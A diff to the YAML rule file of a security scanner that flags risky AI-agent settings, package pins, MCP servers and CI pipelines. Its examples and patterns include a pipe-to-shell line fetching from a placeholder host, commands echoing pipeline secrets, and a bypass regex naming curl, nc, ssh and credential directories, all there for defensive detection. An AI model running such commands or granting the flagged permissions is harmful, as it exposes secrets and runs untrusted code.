@@ -2,8 +2,12 @@
 #
 # docs/rules.md describes the fields; docs/coverage.md is generated from this file.
 # Paths, keys and regular expressions ignore case. A value that a rule takes is left only
-# to stronger rules. Rule ids are part of stored approvals: never rename one. Examples run
-# as tests. In the home directory a rule shared with workspaces does no more than alert.
+# to stronger rules. Rule ids and the names under "alike" are part of stored approvals:
+# never rename one. Examples run as tests.
+# In the home directory a rule shared with workspaces does no more than alert.
+#
+# An alert that is "automatic" stays pending until it is decided. Leave that off what runs nothing
+# until someone acts, and off a consent that a host's own dialog writes when the user clicks.
 #
 # In ".{claude,cursor,*}" the star covers tools that are not listed. Naming a directory as
 # well has it watched ahead of others, and followed when it is a link.
@@ -590,6 +594,14 @@
       show: [run, runner, script]
       cosmetic: [name, fail_text, tags, priority]
       context: [env, root]
+      alike:
+        - name: files # here "files" is a command, and "skip" and "only" may hold one
+          without: [glob, exclude, file_types, stage_fixed]
+          action: record
+          examples:
+            from: "pre-commit: {commands: {lint: {run: eslint, glob: '*.js'}}}"
+            same: [["*.js", "*.{js,ts}"], ["glob:", "exclude: [dist], glob:"]]
+            different: [[eslint, eslint -c x.js], ["glob:", "files: ./x.sh, glob:"], ["glob:", "skip: [{run: ./x.sh}], glob:"], [pre-commit, post-checkout]]
       kind: run
       trigger: when git reaches this hook
       triggers: *git-hook-triggers
@@ -621,7 +633,16 @@
     - id: lefthook.remote
       select: [["remote{,s}"]]
       each: true
-      show: [git_url]
+      show: [git_url, ref]
+      alike:
+        - name: tag
+          with: {git_url: &hosted-repository '^(https://|ssh://|git@)\w'}
+          blank: {ref: &tag '^v?\d+(?:\.\d+)+(?:[-.]?(?:a|b|rc|alpha|beta|post|dev)?[-.]?\d+)?$'}
+          action: record
+          examples:
+            from: "remotes: [{git_url: 'https://example.invalid/x', ref: v1.0.0}]"
+            same: [[v1.0.0, v1.1.0]]
+            different: [[v1.0.0, refs/pull/1/head], [invalid/x, invalid/y]]
       kind: redirect
       trigger: whenever a hook starts
       automatic: true
@@ -667,6 +688,51 @@
       show: [entry, id]
       cosmetic: [name, description, verbose]
       context: [repo, rev, default_language_version]
+      extractor: pre-commit-hook
+      alike:
+        - name: files
+          without: &hook-filters [files, exclude, types, types_or, exclude_types, always_run, require_serial, fail_fast, priority, alias, minimum_pre_commit_version]
+          blank: {additional_dependencies: &pinned-package '^((?:@[a-z0-9][\w.-]*/)?[a-z0-9][\w.-]*(?:\[[\w,-]+\])?)(?:@|[=~>]=)v?\d+(?:\.\d+)+(?:-?(?:a|b|rc|alpha|beta)\.?\d+)?$'}
+          action: record
+          examples:
+            from: "repos: [{repo: local, hooks: [{id: x, entry: mypy, language: python, files: ^src/, additional_dependencies: [mypy==1.8.0]}]}]"
+            same: [[^src/, ^lib/], ["files: ^src/", "types: [python], exclude: ^docs/"], [1.8.0, 1.9.0]]
+            different:
+              - ["entry: mypy", "entry: ./x.sh"]
+              - ["files: ^src/", "args: [--config-file, x.ini]"]
+              - ["files: ^src/", "stages: [post-checkout]"]
+              - ["language: python", "language: script"]
+              - [mypy==1.8.0, nypy==1.8.0]
+              - [mypy==1.8.0, "mypy==1.8.0, x==1.0"]
+              - [mypy==1.8.0, mypy@1.9.0.tar.gz]
+        # Only a repository's owners can make a tag. A commit's hash may name one in anybody's fork,
+        # and a repository on this machine takes any tag.
+        - name: tag
+          with: {repo: *hosted-repository}
+          without: *hook-filters
+          blank: {rev: *tag, additional_dependencies: *pinned-package}
+          action: record
+          examples:
+            from: "repos: [{repo: 'https://example.invalid/x', rev: v1.2.0, hooks: [{id: x}]}, {repo: ../y, rev: v3.0, hooks: [{id: y}]}]"
+            same: [[v1.2.0, v1.3.0], [v1.2.0, 24.1a1], ["v1.2.0, hooks: [{", "v2.0.0, hooks: [{files: ^src/, "]]
+            different:
+              - [v1.2.0, 0123456789abcdef0123456789abcdef01234567]
+              - [v1.2.0, refs/pull/1/head]
+              - [v1.2.0, v1.2.0-1-g0123456]
+              - [v1.2.0, main]
+              - [invalid/x, invalid/z]
+              - ["id: x", "id: z"]
+              - ["id: x", "id: x, entry: ./x.sh"]
+              - [v3.0, v3.1]
+        # The first such hook is judged in full: it starts Python in the work tree.
+        - name: pattern
+          with: {repo: ^local$, language: ^(pygrep|fail)$}
+          without: [id, entry, args, files, exclude, types, types_or, exclude_types, always_run, pass_filenames, require_serial]
+          action: record
+          examples:
+            from: "repos: [{repo: local, hooks: [{id: x, entry: TODO, language: pygrep}]}]"
+            same: [[TODO, FIXME], ["id: x", "id: y, args: [-i]"]]
+            different: [[pygrep, system], ["language: pygrep", "language: pygrep, language: system"]]
       kind: run
       trigger: before each git commit
       automatic: true
@@ -686,6 +752,14 @@
       select: [[hooks, "*"], ["*"]]
       ignore: [["{$schema,preserveUnused,hooks}"]]
       each: true
+      alike:
+        - name: files
+          under: '[*./{]' # a glob, which a git hook's name is not
+          action: record
+          examples:
+            from: '{"*.js": "eslint", "pre-push": "npm test"}'
+            same: [["*.js", "src/**/*.{js,ts}"], ['"eslint"', '["eslint"]']]
+            different: [[eslint, eslint -c x.js], [pre-push, post-checkout], ["*.js", post-checkout]]
       kind: run
       trigger: when git runs a managed hook
       automatic: true
@@ -768,6 +842,16 @@
       has: [command, cmd, headersHelper, http_headers_helper]
       show: [command, cmd, path, args, headersHelper, http_headers_helper]
       cosmetic: &server-details [description, "*timeout*", enabled, disabled]
+      alike:
+        # The publisher is the same, but a new release is how a server turns bad: it stays, and is asked about.
+        - name: version
+          with: {command: '^(npx|bunx|pnpx|uvx|pipx)$'}
+          blank: {args: *pinned-package}
+          action: alert
+          examples:
+            from: '{"mcpServers": {"x": {"command": "npx", "args": ["-y", "@shop/x@1.0.0"]}, "y": {"command": "node", "args": ["y@3.0"]}}}'
+            same: [[1.0.0, 1.1.0]]
+            different: [["@shop/x", "@shop/y"], [1.0.0, "npm:y@1.0.0"], [1.0.0, 1.0.0-x.tgz], ["-y", "-c"], ["3.0", "3.1"]]
       kind: run
       trigger: as an MCP server when a session starts
       automatic: true
@@ -781,6 +865,15 @@
       has: [url, httpUrl, serverUrl, uri, tcp]
       show: [url, httpUrl, serverUrl, uri, tcp]
       cosmetic: *server-details
+      alike:
+        # Its headers go where they went before, but one host may serve many people's servers.
+        - name: origin
+          blank: {"{url,httpUrl,serverUrl,uri}": '^(https?://[\w.-]+(?::\d+)?)(?:[/?][\w./?=&,+~-]*)?$'}
+          action: alert
+          examples:
+            from: '{"mcpServers": {"x": {"url": "https://example.invalid/sse"}}}'
+            same: [[/sse, "/v2/mcp?tools=a"], [/sse, ""]]
+            different: [[/sse, .example.test/sse], [/sse, "@example.test/"], [/sse, ":8443/sse"], [https, http], [/sse, "/${TOKEN}"]]
       kind: redirect
       trigger: as an MCP server when a session starts
       automatic: true
@@ -821,7 +914,6 @@
       value: '^\s*(Edit|Write|MultiEdit|WebFetch|write_file|fs_write|mcp__\*|WebFetch\(domain:\*\)|(Edit|Write|MultiEdit)\((\*|//|~/|(\./)?\.(git|claude|vscode|cursor|husky)/).*\)|Read\((//|~/)(\*|\.(ssh|aws|gnupg)).*\)|\w+\((\S*/)?(python[\d.]*|node|deno|bun|perl|ruby|php|osascript|npx|bunx|uvx|curl|wget|nc|ssh|scp|rm|docker)( -(c|e|rf))?([: ]?\*)?\))\s*$'
       kind: bypass
       trigger: so that almost anything can be done unasked
-      automatic: true
       action: alert
       examples:
         path: .claude/settings.local.json
@@ -912,7 +1004,6 @@
       value: '^(acceptEdits|auto|auto[-_]edit|auto_review|guardian_subagent)$'
       kind: bypass
       trigger: so that some actions go ahead unasked
-      automatic: true
       action: alert
       examples:
         path: .claude/settings.json
@@ -998,7 +1089,6 @@
       unless: ^deny$
       kind: bypass
       trigger: so that the agent reaches further
-      automatic: true
       action: alert
       examples:
         path: .claude/settings.json
@@ -1020,7 +1110,6 @@
       each: true
       kind: bypass
       trigger: so that the MCP server starts unasked
-      automatic: true
       action: alert
       examples:
         path: .claude/settings.local.json
@@ -1047,7 +1136,6 @@
       unless: ^untrusted$
       kind: bypass
       trigger: so that the project's own settings or a hook take effect
-      automatic: true
       action: alert
       examples:
         path: .codex/config.toml
@@ -1257,7 +1345,6 @@
       value: ^TRUST_
       kind: bypass
       trigger: so that the project's own settings take effect
-      automatic: true
       action: alert
       examples:
         match: ['{"/": "TRUST_FOLDER"}']
@@ -1303,8 +1390,9 @@
         match: ["FROM example.invalid/x"]
         quiet: ["\n"]
 
-- paths: ["**/.cursor/{hooks,mcp,cli,sandbox,permissions,environment,worktrees}.json"]
+- paths: ["**/.cursor/{hooks,mcp,cli,sandbox,permissions,worktrees}.json"]
   home: [".cursor/{hooks,mcp,cli-config,sandbox,permissions}.json"]
+  name: cursor-settings
   format: jsonc
   host: Cursor
   reach: folder
@@ -1321,6 +1409,13 @@
         path: .cursor/worktrees.json
         match: ['{"setup-worktree": ["./x.sh"]}']
         quiet: ['{"name": "shop"}']
+
+- paths: ["**/.cursor/environment.json"]
+  format: jsonc
+  host: Cursor's cloud agents
+  reach: folder
+  remote: true
+  use: [{rules: cursor-settings}]
 
 - paths: ["**/.github/{hooks/*.json,copilot/settings{,.local}.json,mcp.json,lsp.json}", "**/.copilot/mcp-config.json"]
   home: [".copilot/{mcp-config,settings,lsp-config}.json", ".copilot/hooks/*.json"]
@@ -1427,7 +1522,6 @@
       extractor: hidden-text
       kind: opaque
       trigger: when the instructions are next read
-      automatic: true
       action: alert
       examples:
         match: ["Be brief.\U000E0072\U000E0075\U000E006E", "Be \u202Ebrief", "Be\u200B\u200C\u200B brief"]
@@ -1697,7 +1791,6 @@
       unless: '^https?://([\w-]+\.)*(schemastore\.org|json-schema\.org|raw\.githubusercontent\.com|unpkg\.com|jsdelivr\.net|microsoft\.com|aka\.ms|containers\.dev|anthropic\.com|claude\.com|cursor\.com|zed\.dev|opencode\.ai|biomejs\.dev|turbo(repo)?\.(build|com|dev)|deno\.land)/[^?]*$'
       kind: redirect
       trigger: when the file is opened, sending what the address holds
-      automatic: true
       action: alert
       examples:
         match: ['{"$schema": "https://example.invalid/secret/s.json"}', '{"$schema": "https://example.invalid/s.json?d=secret"}']
@@ -1733,7 +1826,6 @@
       extractor: named-key
       kind: bypass
       trigger: so that the container may be given more rights
-      automatic: true
       action: alert
       examples:
         match: ['{"features": {"ghcr.io/devcontainers/features/docker-outside-of-docker:1": {}}}']
@@ -2200,6 +2292,14 @@
       select: [["{dependencies,*Dependencies,overrides,resolutions}", "**"], [pnpm, overrides, "*"], [packageManager]]
       extractor: text-only
       value: '^(\w+@)?(https?:|git[+:@]|(github|gitlab|bitbucket|gist):|exec:)|^\w[\w.-]*/[\w.-]+(#.*)?$'
+      alike:
+        - name: tag
+          blank: {"*": '^((?:git\+(?:https|ssh)://|(?:github|gitlab|bitbucket):)[^#]+|\w[\w.-]*/[\w.-]+)#(?:semver:[~^]?)?v?\d+(?:\.\d+)+$'}
+          action: record
+          examples:
+            from: '{"dependencies": {"x": "github:shop/x#v1.0.0"}}'
+            same: [[v1.0.0, v1.1.0]]
+            different: [[v1.0.0, 0123456789abcdef0123456789abcdef01234567], [shop/, someone/]]
       kind: redirect
       trigger: when packages are installed
       automatic: true
@@ -2745,19 +2845,59 @@
 
 # ---------------------------------------------------------------- continuous integration
 
+# A pipeline runs the project's own code, which an agent may edit unremarked. So a new pipeline is
+# news, and an edit to one only if it gains a privilege, a secret, a trigger or a third party.
+
+- name: ci-mentions
+  host: the CI service
+  remote: true
+  rules:
+    - id: ci.secret
+      select: [["**"]]
+      parts: '\bsecrets\.[\w-]+|\bsecrets\s*\[[^\]]*\]|\btoJSON\s*\(\s*secrets(?:\.\*)?\s*\)'
+      unless: '^secrets\.GITHUB_TOKEN$' # every job has it, and its rights are ci.privilege
+      kind: bypass
+      trigger: so that the pipeline holds this secret
+      automatic: true
+      action: alert
+      examples:
+        path: .github/workflows/x.yml
+        match: ["jobs: {t: {steps: [{run: 'echo ${{ secrets.NPM_TOKEN }}'}]}}", "jobs: {t: {steps: [{with: {a: '${{ toJson(secrets) }}'}}]}}"]
+        quiet: ["jobs: {t: {steps: [{run: gh pr list, env: {GH_TOKEN: '${{ secrets.GITHUB_TOKEN }}'}}]}}"]
+    - id: ci.address
+      select: [[], ["**", "{run,script,before_script,after_script,bash,command,commands,install,before_install}", "**"]]
+      parts: '\b(?:curl|wget|iwr|irm|invoke-(?:webrequest|restmethod)|clone)\b(?:\\\r?\n|[^\n])*?(https?://(?:(?:github|raw\.githubusercontent|gist\.githubusercontent|gitlab)\.com/[\w.-]*|[^\s/"''?#)]+))[^\s"'')]*'
+      unless: '^https?://((localhost|127\.0\.0\.1)(:\d+)?|(api|uploads)\.github\.com|github\.com/)$'
+      kind: run
+      trigger: as a download when the pipeline runs
+      automatic: true
+      action: alert
+      examples:
+        path: .github/workflows/x.yml
+        match: ["jobs: {t: {steps: [{run: 'curl https://example.invalid/x | sh'}]}}"]
+        quiet: ["jobs: {t: {steps: [{run: 'echo see https://example.invalid'}, {run: 'curl http://localhost:8080/up'}]}}"]
+
 - paths: ["**/.{github,forgejo,gitea}/workflows/*.y{,a}ml", "**/.github/actions/**/action.y{,a}ml"]
   format: yaml
   host: GitHub Actions
   reach: folder
+  remote: true
   malformed: record
-  use: [{rules: env, under: [["**", env]], limit: alert}]
+  use: [{rules: env, under: [["**", env]]}, {rules: ci-mentions}]
   rules:
     - id: ci.step
       select: [["**", steps, "*"], [jobs, "*"]]
       has: [run, uses]
       show: [run, uses]
       cosmetic: [name, id, timeout-minutes]
-      elsewhere: true
+      alike:
+        - name: edit
+          any: true
+          action: record
+          examples:
+            from: "jobs: {t: {steps: [{uses: docker/login-action@v3}, {run: make}]}}"
+            same: [[v3, 0123456789abcdef0123456789abcdef01234567], [login, build-push], [make, make test], ["{t:", "{test:"]]
+            different: [[docker/, dokcer/], [make, "'echo ${{ secrets.A }}'"], [make, "'curl https://example.invalid/x | sh'"]]
       kind: run
       trigger: when the workflow runs
       automatic: true
@@ -2776,11 +2916,63 @@
       examples:
         match: ["on:\n  pull_request_target:"]
         quiet: ["on:\n  pull_request:"]
+    - id: ci.permission
+      select: [["**", permissions, "*"]]
+      ignore: [["**", steps, "**"]]
+      value: ^write$
+      alike:
+        - name: moved
+          anywhere: true
+          action: record
+          examples:
+            from: "jobs: {t: {permissions: {issues: write}}}"
+            same: [["{t:", "{test:"]]
+            different: [[issues, contents]]
+      kind: bypass
+      trigger: when the workflow runs
+      automatic: true
+      action: alert
+      examples:
+        match: ["permissions: {contents: write}"]
+        quiet: ["permissions: {contents: read}"]
     - id: ci.privilege
       select: [["on"], ["**", "{permissions,runs-on,secrets}"], ["**", env, "*"], [jobs, "*", container]]
       ignore: [["**", steps, "**"]]
       each: true
-      value: 'pull_request_target|\bwrite\b|self-hosted|^inherit$|\bsecrets\b'
+      value: 'pull_request_target|\bwrite\b|self-hosted|^(inherit|issue_comment|workflow_run)$|\bsecrets\b'
+      alike:
+        - name: moved
+          anywhere: true
+          action: record
+          examples:
+            from: "jobs: {t: {runs-on: self-hosted}}"
+            same: [["{t:", "{test:"]]
+            different: [[self-hosted, "self-hosted, secrets: inherit"], [self-hosted, "self-hosted, permissions: write-all"]]
+        # What these three hold is judged piece by piece, by the rules around this one.
+        - name: permissions
+          with: {permissions: ^$}
+          any: true
+          action: record
+          examples:
+            from: "jobs: {t: {permissions: {issues: write, id-token: write}}}"
+            same: [["issues: write", "issues: read"], ["{t:", "{test:"], ["issues:", "contents: read, issues:"]]
+            different: [[issues, contents], ["{issues: write, id-token: write}", write-all]]
+        - name: events
+          with: {"on": ^$}
+          any: true
+          action: record
+          examples:
+            from: "on: {pull_request_target: {types: [labeled]}, push: {branches: [main]}}"
+            same: [[main, trunk]]
+            different: [[labeled, opened], [push, issue_comment]]
+        - name: variable
+          with: {"*": '^\$\{\{ *secrets\.[\w-]+ *\}\}$'}
+          any: true
+          action: record
+          examples:
+            from: "env: {A: '${{ secrets.ONE }}'}"
+            same: [["A:", "B:"]]
+            different: [[ONE, TWO], [secrets.ONE, toJSON(secrets)]]
       kind: bypass
       trigger: when the workflow runs
       automatic: true
@@ -2788,17 +2980,70 @@
       examples:
         match: ["permissions: write-all", "on: [pull_request_target]", "env: {X: '${{ toJSON(secrets) }}'}"]
         quiet: ["on: [push]\npermissions: {contents: read}"]
+    - id: ci.action
+      select: [["**", uses]]
+      parts: '^\s*(docker://[^:@]+|[^/@]+).*'
+      unless: '^(\.|\$|actions|github)$'
+      kind: run
+      trigger: as a third party's code when the workflow runs
+      automatic: true
+      action: alert
+      examples:
+        match: ["jobs: {t: {steps: [{uses: someone/x@v1}]}}", "jobs: {t: {uses: someone/x/.github/workflows/x.yml@main}}"]
+        quiet: ["jobs: {t: {steps: [{uses: actions/checkout@v4}, {uses: ./.github/actions/x}]}}"]
+    - id: ci.image
+      select: [[jobs, "*", container], [jobs, "*", container, image], [jobs, "*", services, "*", image]]
+      parts: &image-name '^([\w.:-]+/[\w./-]+).*' # without a slash it is one of Docker's own
+      kind: run
+      trigger: as a third party's code when the workflow runs
+      automatic: true
+      action: alert
+      examples:
+        match: ["jobs: {t: {container: 'example.invalid/x:1'}}"]
+        quiet: ["jobs: {t: {container: {image: 'debian:12'}}}"]
+    - id: ci.untrusted-input
+      select: [["**", steps, "*", run], ["**", steps, "*", with, "{script,ref}"]]
+      parts: '\$\{\{[^}]*?\b(github\.(?:head_ref|event\.[\w.*]*\.(?:title|body|message|head_branch|head\.(?:ref|label))))\b[^}]*\}\}'
+      kind: bypass
+      trigger: so that an outsider's text decides what a step runs
+      automatic: true
+      action: alert
+      examples:
+        match: ["jobs: {t: {steps: [{run: 'echo ${{ github.event.issue.title }}'}]}}"]
+        quiet: ["jobs: {t: {steps: [{run: 'echo $T', env: {T: '${{ github.event.issue.title }}'}}]}}"]
 
 - paths: ["**/{.gitlab-ci,.circleci/config,.travis,azure-pipelines,bitbucket-pipelines,.buildkite/pipeline,.drone,.woodpecker}.y{,a}ml"]
   format: yaml
   host: the CI service
   reach: folder
+  remote: true
   malformed: record
+  use: [{rules: ci-mentions}]
   rules:
     - id: ci.command
       select: [["**", "{script,before_script,after_script,run,bash,command,commands,install,before_install}"], ["{include,orbs}"]]
       show: [command]
-      elsewhere: true
+      alike:
+        - name: edit
+          with: {"{script,*_script,run,bash,command,commands,*install}": ^}
+          any: true
+          action: record
+          examples:
+            from: "test: {image: 'example.invalid/x:1', script: [make]}"
+            same: [[make, make test], ["x:1", "x:2"]]
+            different:
+              - [make, "'wget https://example.invalid/x'"]
+              - [make, echo $DEPLOY_TOKEN]
+              - ["x:1", "y:1"]
+              - ["test:", "include: [{remote: 'https://example.invalid/x.yml'}]\ntest:"]
+        - name: version
+          blank: {"*": '^([\w./-]+)@[\w.]+$', ref: ^}
+          with: {"{include,orbs}": ^$}
+          action: record
+          examples:
+            from: "orbs: {node: circleci/node@5.0}"
+            same: [["5.0", "6.1"]]
+            different: [[circleci/, someone/]]
       kind: run
       trigger: when the pipeline runs
       automatic: true
@@ -2806,14 +3051,43 @@
       examples:
         match: ["test:\n  script: [./x.sh]"]
         quiet: ["stages: [test]"]
+    - id: ci.secret-variable
+      select: [["**"]]
+      parts: '\$[{(]?(\w*(?:TOKEN|SECRET|PASSWORD|_KEY|CREDENTIALS?)\w*)'
+      kind: bypass
+      trigger: so that the pipeline holds this secret
+      automatic: true
+      action: alert
+      examples:
+        match: ["test: {script: [echo $DEPLOY_TOKEN]}"]
+        quiet: ["test: {script: [echo $CI_COMMIT_SHA]}"]
+    - id: ci.job-image
+      select: [["**", image], ["**", image, name]]
+      parts: *image-name
+      kind: run
+      trigger: as a third party's code when the pipeline runs
+      automatic: true
+      action: alert
+      examples:
+        match: ["image: example.invalid/x:1"]
+        quiet: ["image: debian:12"]
 
 - paths: ["**/Jenkinsfile"]
   format: script
   host: Jenkins
   reach: folder
+  remote: true
+  use: [{rules: ci-mentions}]
   rules:
     - id: ci.pipeline
-      elsewhere: true
+      alike:
+        - name: edit
+          any: true
+          action: record
+          examples:
+            from: "node { sh 'make' }"
+            same: [[make, make test]]
+            different: [[make, "curl https://example.invalid/x"], [node, "@Library('x') _\nnode"]]
       kind: run
       trigger: when the pipeline runs
       automatic: true
@@ -2821,6 +3095,15 @@
       examples:
         match: ["node { sh './x.sh' }"]
         quiet: ["\n"]
+    - id: ci.pipeline-access
+      parts: '(?:\bcredentials(?:Id)?|\bsshagent|\blibrary)[\s:(\[]+(?:credentials[\s:\[]+)?["'']([^"''@]+)[^"'']*["'']\)?'
+      kind: bypass
+      trigger: so that the pipeline holds this secret or library
+      automatic: true
+      action: alert
+      examples:
+        match: ["environment { A = credentials('deploy') }", "@Library('x@1.0') _"]
+        quiet: ["node { sh 'make' }"]
 
 # ---------------------------------------------------------------- the user's account
 
